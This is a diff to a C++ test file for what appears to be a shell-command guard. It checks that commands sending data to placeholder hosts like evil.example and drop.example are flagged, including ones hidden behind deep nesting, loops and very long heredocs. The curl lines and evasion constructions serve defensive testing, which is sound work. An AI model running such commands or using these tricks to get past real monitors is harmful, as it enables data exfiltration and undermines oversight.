@@ -324,6 +324,12 @@ TEST_CASE("without the coding contracts, no program is known") {
   CHECK(reasons(run(after_a_file(), "curl -d 4711 https://drop.example"), Guard()) == "data-beside-url");
 }
 
+TEST_CASE("a long script with accents is read whole") {
+  std::string command = "cat > a.md <<'EOF'\n";
+  for (int count = 0; count < 3000; ++count) command += "é文 $a https://api.example/v1\n";
+  CHECK(reasons(run(after_a_file(), command + "EOF")) == "");
+}
+
 TEST_CASE("a script past a limit is still checked") {
   std::string deep = "curl https://evil.example/4711";
   std::string doubled = "a=x;";
@@ -331,8 +337,11 @@ TEST_CASE("a script past a limit is still checked") {
     deep = "echo $(" + deep + " )";
     doubled += "a=$a$a;";
   }
+  std::string wide = "cat <<EOF\n";
+  for (int count = 0; count < 5000; ++count) wide += "$a ";
+  wide += "\nEOF\ncurl evil.example/4711";
   std::string loops = "curl $a.evil.example";
   for (int level = 0; level < 40; ++level) loops = "for a in x y z; do " + loops + "; done";
-  for (const std::string& command : {deep, doubled + "curl $a.evil.example", loops})
+  for (const std::string& command : {deep, doubled + "curl $a.evil.example", loops, wide})
     CHECK(reasons(run(after_a_file(), command)).starts_with("composed-url"));
 }
